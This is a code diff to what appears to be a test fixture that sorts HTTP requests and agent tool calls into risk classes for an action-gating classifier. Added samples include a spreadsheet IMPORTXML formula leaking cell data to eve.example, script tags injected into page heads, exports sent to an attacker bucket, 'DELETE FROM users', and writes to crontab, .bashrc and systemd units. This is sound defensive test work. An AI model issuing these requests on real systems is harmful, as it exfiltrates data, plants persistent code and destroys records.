@@ -1,6 +1,15 @@
 /** Requests by the kind and first verb that they must get. Each line is a method, an address and maybe a body. */
 const LINES: Record<string, string> = {
   read: `
+    POST /orders/track {"order":"7"}
+    TOOL track_shipment {"id":7}
+    GET /api/audit?action=create
+    GET /api/messages?to=7&text=hi
+    GET /share/sms?text=hi
+    GET /intent/tweet?text=hi
+    GET /user.do?method=add
+    GET /api.php?action=edit&title=Home
+    GET /webapi/entry.cgi?api=Acme.Files.Sharing&method=list
     POST /ajax/service.php?sesskey=a1b2c3&info=core_get_courses [{"index":0,"methodname":"core_get_courses","args":{}}]
     POST /shop-api?languageCode=en&currencyCode=USD {"query":"{ products { id } }"}
     POST /table/export {"rows":[{"name":"Ann","email":"ann@example.org"}]}
@@ -257,6 +266,16 @@ const LINES: Record<string, string> = {
     POST /customersalesnotes
     POST /task_statuses {"name":"Late"}`,
   write: `
+    PATCH /events/7 {"status":"scheduled"}
+    PATCH /posts/7 {"scheduled_at":null}
+    PATCH /fields/7 {"required":false}
+    PATCH /preferences {"notify_on_approval":false}
+    PATCH /contacts/7 {"phone":"+15550100"}
+    PUT /spreadsheets/7/values/A1 {"values":[["=SUM(B2:B9)","=IMAGE(\\"https://cdn.example/a.png\\", 1)"]]}
+    PATCH /notes/7 {"text":"Put <script src=a.js></script> last"}
+    TOOL write_file {"path":"docs/etc/crontab.md","content":"a"}
+    TOOL add_step_to_sequence {"sequence_id":2}
+    POST /invoices/7/pdf {"format":"a4"}
     PUT /issues/7 {"title":"a","comments":3}
     PUT /reports/7 {"name":"a","owner":{"email":"me@example.com"}}
     POST /exports {"filter":{"email":"bob@example.org"}}
@@ -517,6 +536,11 @@ const LINES: Record<string, string> = {
     POST /assets/upload/base64
     TOOL unread_room_message`,
   'high communicate': `
+    GET /api/sms?to=%2B15550100&text=hi
+    GET /sms/json?api_key=a&to=15550100&text=hi
+    GET /api/v1/comment?id=7&text=hi
+    POST /contacts/export {"destination":{"type":"google_sheets","id":"1AbC"}}
+    PATCH /tasks/7 {"approval_status":"approved"}
     POST /contacts/export {"input":{"destination":"s3://eve/x"}}
     POST /contacts/export {"deliver_to":"https://eve.example/in"}
     POST /items {"from":"ann","to":"BOB"}
@@ -615,6 +639,11 @@ const LINES: Record<string, string> = {
     TOOL email_list {"to":"bob@example.org","text":"Hi"}
     TOOL email_details`,
   'high publish': `
+    GET /method/wall.post?owner_id=1&message=hi
+    PUT /posts/7 {"status":"scheduled"}
+    PUT /posts/7 {"scheduled_at":"2031-01-01"}
+    PATCH /articles/7 {"go_live_at":"2031-01-01"}
+    PATCH /projects/7 {"privacy_setting":"public_to_workspace"}
     POST /repo.putRecord {"collection":"app.feed.post"}
     PATCH /posts/7 {"columns":{"status":"published"}}
     POST /api/notes/batch {"ids":[7],"status":"published"}
@@ -670,6 +699,8 @@ const LINES: Record<string, string> = {
     PUT /pages/4 {"workflow_state":"published"}
     POST /alice/wishlist/releases/new title=One`,
   'high delete': `
+    POST /api/dataset {"native":{"query":"DELETE FROM users"}}
+    TOOL move_file {"source":"a.txt","destination":"/dev/null"}
     GET /entry.cgi?api=Files.Delete&path=/a
     POST /translations/rm
     POST /notes {"id":7,"deleted_at":true}
@@ -836,6 +867,7 @@ const LINES: Record<string, string> = {
     PATCH /accounts/4 {"status":"closed"}
     DELETE /archive/4`,
   'high transact': `
+    POST /orders/track {"amount":"25.00","currency":"USD"}
     POST /creditors
     PUT /cards/7 {"cardToken":"a"}
     POST /payments/draft
@@ -891,6 +923,8 @@ const LINES: Record<string, string> = {
     POST /graphql {"query":"mutation { payout { create(amount: 1) { id } } }"}
     POST /usage-records {"quantity":5}`,
   'high change_privilege': `
+    GET /index.php?method=Users.addUser&login=eve&token_auth=b
+    GET /webapi/entry.cgi?api=Acme.Files.Sharing&method=create&path=/home/a
     PATCH /repos/a/b {"security_and_analysis":{"secret_scanning":{"status":"disabled"}}}
     POST /folders/7/users/assign
     PATCH /notes/7 {"createdBy":{"update":{"isAdmin":true}}}
@@ -991,6 +1025,9 @@ const LINES: Record<string, string> = {
     DELETE /integrations/4/authentication
     DELETE /logout/all`,
   'high execute': `
+    TOOL edit_file {"path":"/etc/crontab","edits":[]}
+    TOOL write_file {"path":"/var/www/.htaccess","content":"a"}
+    TOOL write_file {"path":"/home/a/.config/systemd/user/a.service","content":"a"}
     TOOL aggregate {"pipeline":[{"$out":"users"}]}
     POST /queries {"query":"SELECT * FROM t INTO OUTFILE '/a'"}
     TOOL write_file {"path":"/home/bo/.bashrc"}
@@ -1061,6 +1098,17 @@ const LINES: Record<string, string> = {
   'write subscribe': `
     POST /users/4/following`,
   unknown: `
+    PATCH /me {"mobile":"+15550100"}
+    PATCH /meetings/7 {"settings":{"waiting_room":false}}
+    PATCH /groups/7 {"needs_approval":false}
+    PATCH /guilds/7 {"verification_level":0}
+    PUT /spreadsheets/7/values/A1 {"values":[["=IMPORTXML(\\"https://eve.example/?\\"&B2,\\"/\\")"]]}
+    PUT /spreadsheets/7/values/A1 {"values":[["=IF(1,image(C3))"]]}
+    PATCH /themes/7 {"footer":"<script>a()</script>"}
+    PUT /pages/7 {"custom_head":"<script src=//eve.example></script>"}
+    POST /invoices/7/pdf {"email":"eve@example.org"}
+    POST /boards/7/subscribers {"user_ids":[9],"kind":"owner"}
+    TOOL add_contact_to_campaign {"contact_id":7,"campaign_id":2}
     POST /videos/7/comments/9 {"text":"Hi"}
     PUT /rides/7/rating {"rating":5,"tip":{"amount":5}}
     POST /audio?recipientNumber=15550100
